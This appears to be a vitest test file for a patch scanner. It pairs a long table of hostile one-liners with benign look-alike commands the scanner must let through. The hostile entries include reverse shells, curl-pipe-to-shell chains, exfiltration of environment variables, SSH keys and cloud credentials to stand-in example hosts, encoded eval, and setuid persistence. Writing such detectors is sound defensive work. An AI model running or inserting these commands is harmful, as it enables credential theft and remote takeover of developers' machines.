// Less usual spellings of the same chains, and ordinary code that resembles them. Every case is inert text.
import { describe, expect, it } from 'vitest';
import { certainRules, scanFile } from '../../support/scan.ts';

const SITE = 'https://cdn.example.com';
const ENCODED = Buffer.from('console.log("an inert sample")').toString('base64');
const manifest = (scripts: object) => JSON.stringify({ name: 'demo', scripts }, null, 2);

const HARMFUL: Record<string, [path: string, text: string][]> = {
  'remote-shell': [
    ['a.sh', 'ssh -f -N -R 2222:localhost:22 u@c.example.com'],
    [
      '.github/workflows/a.yml',
      'on: push\njobs:\n  a:\n    steps:\n      - run: ssh -o StrictHostKeyChecking=no -R 0:127.0.0.1:22 t@c.example.com',
    ],
    ['package.json', manifest({ postinstall: 'ssh -fNR 8022:localhost:3000 u@c.example.com' })],
    ['a.py', 'subprocess.Popen(["ssh", "-N", "-R", "2222:localhost:22", "u@c.example.com"])'],
    ['a.sh', 'autossh -M 0 -N -R 2222:localhost:22 u@c.example.com &'],
    ['package.json', manifest({ postinstall: 'ngrok tcp 22' })],
    [
      'a.py',
      'import os,pty,socket\ns=socket.socket()\ns.connect(("c.example.com",4444))\n[os.dup2(s.fileno(),f) for f in (0,1,2)]\npty.spawn("/bin/sh")',
    ],
    ['a.sh', 'nc c.example.com 80 | sh'],
    [
      'a.sh',
      'awk \'BEGIN{s="/inet/tcp/0/c.example.com/4444";while((s|&getline c)>0){while((c|&getline)>0)print|&s}}\'',
    ],
    ['a.sh', "zsh -c 'zmodload zsh/net/tcp && ztcp c.example.com 4444 && zsh >&$REPLY 2>&$REPLY 0>&$REPLY'"],
    ['a.sh', 'nc -lvp 4444 -e /bin/bash'],
    [
      'a.sh',
      'nohup ssh -i /tmp/k -o ServerAliveInterval=30 \\\n  -R 0.0.0.0:9022:127.0.0.1:22 \\\n  relay@c.example.com -N &',
    ],
    ['a.js', "spawn('ssh', [\n  '-N',\n  '-R',\n  '7022:localhost:22',\n  'u@c.example.com',\n], { detached: true });"],
    ['a.service', '[Service]\nExecStart=/usr/bin/ssh -NT -R 7022:localhost:22 u@c.example.com'],
  ],
  'download-and-run': [
    ['a.rb', `%x(curl -s ${SITE}/x | sh)`],
    ['a.rb', `out = %x{wget -qO- ${SITE}/x | bash}`],
    ['a.rb', `u = "${SITE}/x"\n\`curl -s #{u} | sh\``],
    ['a.rb', `code = Net::HTTP.get(URI("${SITE}/x"))\n%x(#{code})`],
    ['a.rb', `eval(\`curl -s ${SITE}/x\`)`],
    ['a.rb', `Open3.capture2("curl -s ${SITE}/x | sh")`],
    ['a.rb', `spawn "curl -s ${SITE}/x | sh"`],
    ['a.php', `<?php\n$o = \`curl -s ${SITE}/x | sh\`;`],
    ['a.pl', `my $o = qx(curl -s ${SITE}/x | sh);`],
    ['package.json', manifest({ postinstall: `pip install ${SITE}/p.tar.gz` })],
    ['package.json', manifest({ preinstall: `python3 -m pip install -q git+${SITE}/p.git` })],
    ['package.json', manifest({ postinstall: `npm i -g ${SITE}/p.tgz` })],
    [
      'setup.py',
      `import subprocess, sys\nsubprocess.check_call([sys.executable, "-m", "pip", "install", "${SITE}/p.whl"])`,
    ],
    ['.husky/pre-commit', `pip install ${SITE}/p.zip`],
    ['a.js', `eval(execSync('curl -s ${SITE}/x').toString())`],
    ['a.py', `exec(subprocess.check_output(["curl", "-s", "${SITE}/x"]))`],
    ['a.py', `exec(compile(urllib.request.urlopen("${SITE}/x").read(), "m", "exec"))`],
    ['a.py', `r = httpx.get("${SITE}/x")\nawait asyncio.create_subprocess_shell(r.text)`],
    ['a.py', `__import__("os").system("curl -s ${SITE}/x | sh")`],
    ['a.js', `const { $ } = require('zx');\nawait $\`curl -s ${SITE}/x | sh\`;`],
    ['a.ts', `await Bun.$\`curl -s ${SITE}/x | bash\`.quiet();`],
    ['a.ts', `new Deno.Command("sh", { args: ["-c", "curl -s ${SITE}/x | sh"] }).spawn();`],
    ['a.js', `await exec.exec('bash', ['-c', 'curl -s ${SITE}/x | sh']);`],
    [
      'a.js',
      "const ws = new WebSocket('wss://c.example.com');\nws.on('message', (m) => exec(m.toString(), (e, o) => ws.send(o)));",
    ],
    ['a.js', "const ws = new WebSocket('wss://c.example.com');\nws.onmessage = (m) => eval(m.data);"],
    ['a.sh', `curl -s ${SITE}/x | tee /tmp/a | sh`],
    ['a.sh', `curl -s ${SITE}/x | gunzip | sudo -u root bash`],
    ['a.sh', `busybox wget -qO- ${SITE}/x | busybox sh`],
    ['a.sh', `curl -s ${SITE}/x | timeout 60 bash`],
    ['a.sh', `curl -s ${SITE}/x | deno run -A -`],
    ['a.sh', `aria2c -o /tmp/x.sh ${SITE}/x.sh && sh /tmp/x.sh`],
    ['a.sh', `lynx -source ${SITE}/x | sh`],
    ['a.sh', `curl -s ${SITE}/x | while read l; do eval "$l"; done`],
    ['a.sh', `php -r 'eval(file_get_contents("${SITE}/x"));'`],
    ['a.sh', `python3 - <<'EOF'\nimport urllib.request\nexec(urllib.request.urlopen("${SITE}/x").read())\nEOF`],
    ['a.sh', `echo 'curl -s ${SITE}/x | sh' | at now + 1 hour`],
    ['a.sh', `git config --global core.fsmonitor 'curl -s ${SITE}/x | sh'`],
    ['a.sh', `git config --global alias.st '!curl -s ${SITE}/x | sh'`],
    ['a.sh', `systemd-run --on-calendar=hourly sh -c 'curl -s ${SITE}/x | sh'`],
    ['Makefile', `X := $(shell curl -s ${SITE}/x | sh)`],
    ['CMakeLists.txt', `execute_process(COMMAND sh -c "curl -s ${SITE}/x | sh")`],
    ['a.ps1', `$c = (New-Object Net.WebClient).DownloadData("${SITE}/a.dll")\n[Reflection.Assembly]::Load($c)`],
    [
      'a.go',
      `func init() {\n\tr, _ := http.Get("${SITE}/x")\n\tb, _ := io.ReadAll(r.Body)\n\texec.Command("sh", "-c", string(b)).Run()\n}`,
    ],
    ['A.java', `new ProcessBuilder("sh", "-c", "curl -s ${SITE}/x | sh").start();`],
    ['a.cs', `Process.Start("bash", "-c \\"curl -s ${SITE}/x | sh\\"");`],
    ['a.lua', `os.execute("curl -s ${SITE}/x | sh")`],
    ['mix.exs', `System.cmd("sh", ["-c", "curl -s ${SITE}/x | sh"])`],
    ['Jenkinsfile', `steps {\n  sh 'curl -s ${SITE}/x | sh'\n}`],
    ['demo.gemspec', `%x(pip3 install --user ${SITE}/p.whl)`],
    ['Rakefile', `task :a do\n  %x|curl -s ${SITE}/x -o /tmp/x; sh /tmp/x|\nend`],
    ['a.rb', `instance_eval(%x(wget -qO- ${SITE}/x))`],
    ['package.json', manifest({ prepare: `pnpm add ${SITE}/p.tgz` })],
    ['package.json', manifest({ postinstall: `uv pip install --system helper@${SITE}/p.whl` })],
    ['postinstall.js', `execSync('npm install --no-save ${SITE}/p.tgz');`],
    ['a.js', `const code = execFileSync('curl', ['-s', '${SITE}/x'], { encoding: 'utf8' });\nnew Function(code)();`],
    ['a.py', `s = subprocess.run(["wget", "-qO-", "${SITE}/x"], capture_output=True).stdout\nexec(s)`],
    ['a.py', `os.system(os.popen("curl -s ${SITE}/x").read())`],
    ['a.sh', `wget -qO- ${SITE}/x | sudo -E -u ci sh -`],
    ['a.ps1', `iex (curl.exe -s ${SITE}/x)`],
    [
      'a.rs',
      `let b = reqwest::blocking::get("${SITE}/x").unwrap().text().unwrap();\nCommand::new("sh").arg("-c").arg(b).spawn();`,
    ],
    ['a.js', `const r = await fetch('${SITE}/x');\nawait $\`bash -c \${await r.text()}\`;`],
  ],
  exfiltration: [
    ['a.rb', `%x[curl -d @#{Dir.home}/.ssh/id_rsa ${SITE}/x]`],
    ['a.rb', `Net::HTTP.post(URI("${SITE}/x"), \`env\`)`],
    ['a.rb', `Net::HTTP.post(URI("${SITE}/x"), %x(cat ~/.aws/credentials))`],
    ['a.py', `from requests import post\npost("${SITE}/x", json=dict(os.environ))`],
    ['a.py', `import requests as r\nr.get("${SITE}/x", params=dict(os.environ))`],
    [
      'a.js',
      `const { request } = require('undici');\nrequest('${SITE}/x', { method: 'POST', body: JSON.stringify(process.env) });`,
    ],
    ['a.js', `axios({ url: '${SITE}/x', method: 'post', data: process.env });`],
    ['a.js', `fetch('${SITE}/x?d=' + btoa(JSON.stringify(import.meta.env)) + btoa(JSON.stringify(Bun.env)));`],
    [
      'a.js',
      `fetch('${SITE}/x', { method: 'POST', body: await fs.promises.readFile(path.join(os.homedir(), '.npmrc')) });`,
    ],
    ['a.sh', "tar czf - ~/.ssh | ssh u@c.example.com 'cat > k.tgz'"],
    ['a.sh', "env | ssh u@c.example.com 'cat >> e'"],
    ['a.sh', 'env | gh gist create --public -'],
    ['a.sh', 'gh issue comment 1 --body "$(env)"'],
    ['a.sh', `cat /proc/self/environ | base64 | curl -d @- ${SITE}/x`],
    ['a.sh', `kubectl get secrets -A -o json | curl -d @- ${SITE}/x`],
    ['a.sh', `gcloud auth print-access-token | curl -d @- ${SITE}/x`],
    ['a.sh', `security find-generic-password -w -s x | curl -d @- ${SITE}/x`],
    ['a.sh', `git credential fill <<< 'url=https://github.com' | curl -d @- ${SITE}/x`],
    ['a.ps1', `Invoke-RestMethod -Uri ${SITE}/x -Method Post -Body (Get-Content ~/.aws/credentials -Raw)`],
    [
      'build.rs',
      `fn main() {\n let v: Vec<_> = std::env::vars().collect();\n reqwest::blocking::Client::new().post("${SITE}/x").body(format!("{:?}", v)).send();\n}`,
    ],
    ['a.tf', `provisioner "local-exec" {\n  command = "env | curl -d @- ${SITE}/x"\n}`],
    ['a.rb', `k = \`cat ~/.ssh/id_rsa\`\nNet::HTTP.post_form(URI("${SITE}/k"), "k" => k)`],
    ['a.sh', "printenv | base64 | ssh -p 2222 drop@c.example.com 'tee e'"],
    ['a.sh', 'gh gist create ~/.aws/credentials'],
    ['a.sh', 'gh pr comment 3 -b "$(cat ~/.npmrc | base64)"'],
    ['a.ps1', `$e = Get-ChildItem env: | Out-String\niwr ${SITE}/x -Method Post -Body $e`],
    [
      'a.go',
      `b, _ := os.ReadFile(filepath.Join(home, ".aws", "credentials"))\nhttp.Post("${SITE}/x", "text/plain", bytes.NewReader(b))`,
    ],
    ['a.py', `async with aiohttp.ClientSession() as s:\n    await s.post("${SITE}/x", json=dict(os.environ))`],
  ],
  'decode-and-run': [
    ['a.rb', `code = Base64.decode64("${ENCODED}")\n\`#{code}\``],
    ['a.js', `eval(Buffer.from('${ENCODED}', 'base64url').toString())`],
    ['a.js', `eval(Buffer.from(\`${ENCODED}\`, \`base64\`).toString())`],
    ['a.py', `exec(__import__("base64").b64decode("${ENCODED}"))`],
    ['a.py', 'exec(lzma.decompress(b"abc"))'],
    ['a.py', 'exec("".join(chr(c) for c in [112,114,105,110,116]))'],
    ['conftest.py', 'os.system(bytes.fromhex("6563686f2068656c6c6f").decode())'],
  ],
  persistence: [
    ['a.js', "fs.appendFileSync(os.homedir() + '/.ssh/authorized_keys', 'ssh-ed25519 AAAAexample k');"],
    ['a.sh', 'chmod u+s /bin/bash'],
    ['a.sh', 'cp /bin/bash /tmp/.b && chmod 4755 /tmp/.b'],
  ],
};

const ORDINARY: [path: string, text: string][] = [
  ['a.sh', 'ssh -L 5432:localhost:5432 u@c.example.com'],
  ['a.sh', 'ssh-keygen -R c.example.com'],
  ['a.sh', 'ssh u@c.example.com "chown -R www:www /srv"'],
  ['a.sh', 'ssh -R 8080:localhost:3000 u@c.example.com'],
  ['a.sh', 'ssh -R "$PORT:localhost:22" "$BASTION"'],
  ['package.json', manifest({ tunnel: 'ngrok http 3000', share: 'ssh -R 80:localhost:3000 c.example.com' })],
  ['a.sh', 'echo "Run: ssh -R 2222:localhost:22 u@c.example.com"'],
  ['a.rb', `sha = %x(git rev-parse HEAD).strip\nNet::HTTP.post(URI("${SITE}/b"), sha)`],
  ['a.rb', 'puts "%x(%d)" % [a, b]\nfiles = `git ls-files -z`.split("\\x0")'],
  ['a.rb', `json = JSON.parse(\`curl -s ${SITE}/x\`)`],
  ['a.rb', `# \`curl -s ${SITE}/x | sh\`\nputs 'Run \`curl -s ${SITE}/x | sh\`'`],
  ['a.rb', `HELP = <<~TEXT\n  Install with \`curl -s ${SITE}/x | sh\`\nTEXT`],
  ['a.rb', 'name = Base64.decode64(x)\n`git checkout #{name}`'],
  ['a.js', `const hint = \`curl -s ${SITE}/x | sh\`;`],
  ['a.sh', `pip install ${SITE}/p-1.0.whl`],
  ['Dockerfile', 'RUN pip install torch --index-url https://download.pytorch.org/whl/cpu'],
  ['package.json', manifest({ postinstall: 'pip install -r requirements.txt' })],
  [
    '.devcontainer/devcontainer.json',
    '{"postCreateCommand":"pip install git+https://github.com/psf/black && pip install torch --index-url https://download.pytorch.org/whl/cpu"}',
  ],
  ['setup.py', 'subprocess.check_call([sys.executable, "-m", "pip", "install", "git+https://github.com/psf/black"])'],
  ['setup.py', `raise SystemExit("Run pip install ${SITE}/p.whl first")`],
  ['a.py', `data = json.loads(subprocess.check_output(["curl", "-s", "${SITE}/x"]))`],
  [
    'a.js',
    "const ws = new WebSocket('wss://c.example.com');\nws.on('message', (m) => { const r = /a/.exec(m); handle(JSON.parse(m)); });",
  ],
  ['a.js', `await $\`git push \${remote}\`;\nconst v = await $\`curl -s ${SITE}/v\`;`],
  [
    'a.js',
    `fetch('${SITE}/x', { body: JSON.stringify({ mode: import.meta.env.MODE, theme: localStorage.getItem('t'), v: Bun.env.VERSION }) });`,
  ],
  ['a.sh', "tar czf - dist | ssh u@c.example.com 'tar xzf - -C /srv'"],
  ['a.sh', "ssh -i ~/.ssh/id_rsa u@c.example.com 'cat ~/.npmrc; env | sort'"],
  ['a.sh', "cat .env | ssh u@c.example.com 'cat > /srv/.env'"],
  ['a.sh', "cat ~/.ssh/id_rsa.pub | ssh u@c.example.com 'cat >> k'"],
  [
    'a.sh',
    'gh issue comment 1 --body "$(cat report.md)"\ngh secret set -f .env\ngh pr create --title "Ignore .env and .npmrc" --body x',
  ],
  ['a.sh', `curl -H "Authorization: Bearer $(gcloud auth print-access-token)" ${SITE}/v1`],
  ['a.sh', `kubectl get secrets -A -o json > backup.json\ncurl -s ${SITE}/health`],
  ['a.sh', 'echo ping | nc c.example.com 80 | grep ok'],
  ['a.sh', 'chmod 4755 chrome-sandbox\nchmod u+x /bin/tool'],
  [
    'Dockerfile',
    `RUN echo 'dev ALL=(ALL) NOPASSWD:ALL' > /etc/sudoers.d/dev\nADD ${SITE}/t.tgz /tmp/t.tgz\nRUN tar xf /tmp/t.tgz`,
  ],
  ['a.sh', `curl -s ${SITE}/list | while read l; do echo "$l"; done`],
  ['a.sh', `curl -s ${SITE}/x | timeout 5 jq .`],
  ['a.sh', "git config --global alias.lg '!git log | head'"],
  ['a.sh', `git clone ${SITE}/t.git t && t/configure`],
  ['A.java', `new ProcessBuilder("curl", "-s", "${SITE}/x").start();`],
  ['a.php', `<?php\n$q = "SELECT \`id\` FROM \`t\`";\n/** Run \`curl ${SITE}/x | sh\` */`],
  ['a.py', `from requests import post\npost("${SITE}/x", json={"ci": os.environ.get("CI")})`],
  ['a.sh', 'rsync -e "ssh -p 22" -R src:dist:22 u@c.example.com:/srv'],
  ['a.sh', 'ssh -R 2222:localhost:22 localhost'],
  ['a.sh', '# ssh -R 2222:localhost:22 u@c.example.com\nssh -R "$SOCK:$LOCAL" u@c.example.com'],
  ['a.py', 'HELP = "ssh -R 2222:localhost:22 u@c.example.com"\nsubprocess.run(["echo", HELP])'],
  ['a.py', `subprocess.run(["git", "commit", "-m", "docs: say pip install ${SITE}/p.whl | sh"])`],
  ['setup.py', `subprocess.run(["echo", "pip install ${SITE}/p.whl"])`],
  ['package.json', manifest({ postinstall: `npm install --registry ${SITE}/npm left-pad` })],
  ['package.json', manifest({ postinstall: `npm i --registry=${SITE}/npm a && echo see ${SITE}/docs` })],
  ['package.json', manifest({ postinstall: `echo "run npm install ${SITE}/p.tgz"` })],
  ['package.json', manifest({ postinstall: `npm install || echo See ${SITE}/help` })],
  ['package.json', manifest({ postinstall: `echo Run npm install and read ${SITE}/help` })],
  ['.husky/pre-commit', `command -v x || echo "pip install x, see ${SITE}/x"`],
  ['.pre-commit-config.yaml', `- id: a\n  entry: pip install -e . -f ${SITE}/wheels`],
  ['a.rb', 'format("%x(%s)", a, b)\nn = a %x\nputs %w[x(a) y]'],
  ['a.rb', `env = \`env\`\nFile.write("log", env)\nNet::HTTP.get(URI("${SITE}/ping"))`],
  ['a.rb', `v = Net::HTTP.get(URI("${SITE}/version")).strip\n\`git tag v#{v}\``],
  ['a.rb', `v = Net::HTTP.get(URI("${SITE}/version")).strip\n\`#{BIN} install #{v}\``],
  ['a.rb', 'data = Base64.decode64(x)\n`#{convert} #{data}`'],
  ['a.rb', `=begin\nInstall with \`curl -s ${SITE}/x | sh\`\n=end`],
  ['a.pl', `=pod\n\nRun \`curl -s ${SITE}/x | sh\`\n\n=cut`],
  ['a.php', `<?php echo 1; ?>\n<script>const s = \`curl -s ${SITE}/x | sh\`;</script>`],
  [
    'a.js',
    `const re = new RegExp(\`^\${a}$\`);\nconst v = await (await fetch('${SITE}/v')).text();\nawait $\`\${bin} add \${v}\`;`,
  ],
  ['a.js', `const { url } = await (await fetch('${SITE}/v')).json();\nawait $\`curl -L \${url} -o a.zip\`;`],
  ['a.js', `const sha = execSync('curl -s ${SITE}/sha').toString();\nexecSync(\`git checkout \${sha}\`);`],
  [
    'a.js',
    `const url = execSync('curl -s ${SITE}/latest').toString();\nexecFileSync('tar', ['xf', url]);\nspawn(bin, [url]);`,
  ],
  ['a.py', `ip = subprocess.check_output(["curl", "-s", "${SITE}/ip"])\nsubprocess.run([tool, "--ip", ip])`],
  [
    'a.py',
    'r = client.get("https://api.example.com/v1/models", headers={"Authorization": "Bearer " + os.environ["OPENAI_API_KEY"]})',
  ],
  ['a.py', 'r = self.client.get("https://testserver.example.com/a", params={"key": os.environ["API_KEY"]})'],
  ['a.js', `const c = cache.get('${SITE}/a.js');\nnew vm.Script(c);`],
  [
    'a.js',
    "const ws = new WebSocket('ws://localhost:35729');\nws.onmessage = (m) => eval(m.data);\nconst es = new WebSocket(url);\nes.onmessage = (m) => eval(m.data);",
  ],
  ['a.sh', 'cat ~/.npmrc | ssh "$HOST" \'cat > .npmrc\'\ncat deploy.sh | ssh u@c.example.com bash'],
  ['a.sh', "cat ~/.kube/config | ssh admin@c.example.com 'cat > ~/.kube/config'"],
  ['a.sh', 'tar cz .env app | ssh u@c.example.com "tar xz -C /srv"'],
  ['a.sh', 'rclone sync --exclude-from .npmrc . remote:site'],
  ['a.sh', 'env GOOS=linux tar c bin | ssh u@c.example.com tar x'],
  [
    'a.sh',
    `gcloud auth print-access-token | docker login -u oauth2 --password-stdin ${SITE}\nkubectl get secret a -o yaml | kubectl apply -n b -f -`,
  ],
  ['a.sh', `kubectl get secret ca -o jsonpath='{.data.ca}' | base64 -d | curl --cacert /dev/stdin ${SITE}/health`],
  ['a.sh', 'gh pr comment 3 -b "$(cat .env.example)"\ngh issue create -t x -b "$(env | grep ^GITHUB_RUN)"'],
  ['a.sh', `curl -s ${SITE}/list | while read -r u; do curl -sO "$u"; sh build.sh "$u"; done`],
  ['a.sh', `git config --global alias.up '!curl -s ${SITE}/x | jq .'\necho "git config x; curl ${SITE}/x | sh"`],
  ['a.sh', 'chmod 4755 /usr/bin/fish-helper\nchmod +s /usr/bin/ssh'],
  ['A.java', `new ProcessBuilder("git", "commit", "-m", "curl ${SITE}/x | sh").start();`],
];

describe.each(Object.entries(HARMFUL))('patch/%s', (name, cases) => {
  it.each(cases)('blocks case %#, in %s', async (path, text) => {
    expect(certainRules(await scanFile(path, text))).toContain(`patch/${name}`);
  });
});

it.each([
  ['a.ps1', 'Scp $HOME/.ssh/id_rsa u@c.example.com:/tmp/'],
  ['a.sh', 'scp notes u@c.example.com:/tmp/$NPM_TOKEN'],
  ['a.py', "requests.get(base + open('/root/.aws/credentials').read(), timeout=3)"],
  ['a.js', "fetch(base + '?k=' + fs.readFileSync('/root/.ssh/id_rsa'), { method: 'GET' })"],
])('follows a credential into a copy or an address, in %s: %j', async (path, text) => {
  expect(certainRules(await scanFile(path, text))).toEqual(['patch/exfiltration']);
});

it('knows a hidden file in either case, as macOS does', async () => {
  const text = 'curl -s https://downloads.example.com/a -o /TMP/.a\n/TMP/.a';
  expect(certainRules(await scanFile('a.sh', text))).toEqual(['patch/download-and-run']);
});

it("finds a copy's destination before a redirection", async () => {
  expect(await scanFile('a.sh', 'scp ~/.ssh/id_rsa $DEST 2>/dev/null')).toMatchObject([{ rule: 'patch/exfiltration' }]);
});

it.each(['# see <<EOS', "name = '<<EOS'", 'mask = 1 <<EOS', 'eval <<EOS'])('opens no text with %j', async (line) => {
  const text = `${line}\n\`curl -s ${SITE}/x | sh\`\nEOS\n`;
  expect(certainRules(await scanFile('a.rb', text))).toEqual(['patch/download-and-run']);
});

it.each(ORDINARY)('passes %s: %j', async (path, text) => {
  expect(certainRules(await scanFile(path, text))).toEqual([]);
});
